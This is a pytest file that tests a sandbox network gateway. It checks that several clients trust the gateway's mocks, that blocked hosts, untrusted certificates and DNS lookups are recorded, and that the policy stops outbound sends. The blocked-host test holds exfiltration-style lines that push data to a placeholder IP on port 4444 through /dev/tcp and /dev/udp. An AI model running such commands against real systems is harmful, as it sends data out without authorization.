"""Real clients in real sandboxes. Every name is reserved, and every upstream is the test's own."""

import shutil
import socket

import pytest

from sandbox.case import CaseSpec
from sandbox.gateway.network.authority import CertificateAuthority
from tests.support.network import upstream
from tracer.events import DnsQuery, HttpRequest, OpaqueConnection, Packet
from witnessbox.core.schema.world import World

COMMIT = "1" * 40
MOCKS = [
    {"url_glob": "*://api.test/greeting", "body": "hello\n"},
    {"url_glob": "https://git.test/app.git/info/refs", "body": f"{COMMIT}\trefs/heads/main\n"},
]


def case(script, **world):
    return CaseSpec("network", script, World.model_validate({"http": MOCKS, "timeout_s": 120, **world}))


def test_curl_git_and_python_trust_the_gateway(record):
    bundle = record(
        case("""
            curl -sS http://api.test/greeting
            curl -sS -d from-curl https://api.test/greeting
            env -i /usr/bin/curl -sS -d no-variables https://api.test/greeting
            python3 -c 'from urllib.request import urlopen
print(urlopen("https://api.test/greeting", b"from-python").read().decode(), end="")'
            git ls-remote https://git.test/app.git main
        """)
    )
    assert bundle.manifest.answer.split() == ["hello"] * 4 + [COMMIT, "refs/heads/main"]
    requests = list(bundle.events(HttpRequest))
    assert [bundle.blob(sent.body) for sent in requests[:4]] == [None, b"from-curl", b"no-variables", b"from-python"]
    assert {(sent.decision, sent.actor) for sent in requests} == {("mocked", "model")}
    assert len({sent.pid for sent in requests}) == 5
    assert bundle.manifest.mock_hits == {"http:1": 4, "http:2": 1}
    assert bundle.manifest.evidence_level == "environment_grade"


@pytest.mark.skipif(not shutil.which("node", path="/usr/local/bin:/usr/bin"), reason="borrows the host's Node")
def test_node_trusts_the_gateway(record_local):
    script = "fetch('https://api.test/greeting', {method: 'POST', body: 'from-node'}).then(r => r.text())"
    bundle = record_local(case(f'node -e "{script}.then(console.log)"'))
    assert bundle.manifest.answer.strip() == "hello"
    assert [bundle.blob(sent.body) for sent in bundle.events(HttpRequest)] == [b"from-node"]


def test_whatever_is_sent_to_a_blocked_host_is_kept(record):
    bundle = record(
        case("""
            curl -s -d by-https https://trap.test:8443/drop
            echo by-tcp > /dev/tcp/198.51.100.7/4444
            echo by-udp > /dev/udp/198.51.100.7/4444
        """)
    )
    assert bundle.manifest.answer.strip() == "Blocked by network policy."
    assert {
        (sent.host, sent.port, sent.decision, bundle.blob(sent.body))
        for sent in bundle.events(HttpRequest, OpaqueConnection)
    } == {("trap.test", 8443, "blocked", b"by-https"), ("198.51.100.7", 4444, "blocked", b"by-tcp\n")}
    assert [packet.payload for packet in bundle.events(Packet) if packet.protocol == "udp"] == ["YnktdWRwCg=="]


def test_a_client_that_trusts_only_its_own_authority_is_recorded_as_opaque(record):
    files = {"own.pem": CertificateAuthority().pem.decode()}
    bundle = record(case("curl -s --cacert own.pem --capath . https://api.test/greeting; echo $?", files=files))
    assert bundle.manifest.answer.strip() == "60"  # curl's status for a certificate that it does not trust
    [connection] = bundle.events(HttpRequest, OpaqueConnection)
    assert (connection.type, connection.protocol, connection.host) == ("opaque", "tls", "api.test")


def test_only_an_allowed_name_reaches_the_hosts_resolver(record, monkeypatch):
    asked, resolve = [], socket.getaddrinfo

    def hosts_resolver(name, *args, **kwargs):
        if str(name).lower().endswith(".test"):
            asked.append(name)
            name = "127.0.0.1"
        return resolve(name, *args, **kwargs)

    monkeypatch.setattr(socket, "getaddrinfo", hosts_resolver)
    with upstream() as server:
        script = f"for host in CANARY.blocked.test docs.test; do curl -s http://$host:{server.server_port}/; done"
        bundle = record(case(script, allow_hosts=["docs.test"]), allow_private=True)
    assert bundle.manifest.answer.splitlines() == ["Blocked by network policy.", "real"]
    assert asked == ["docs.test"] and len(server.seen) == 1
    for kind in (DnsQuery, Packet):
        lookups = {(event.host.lower(), event.decision) for event in bundle.events(kind)}
        assert lookups == {("canary.blocked.test", "blocked"), ("docs.test", "allowed")}
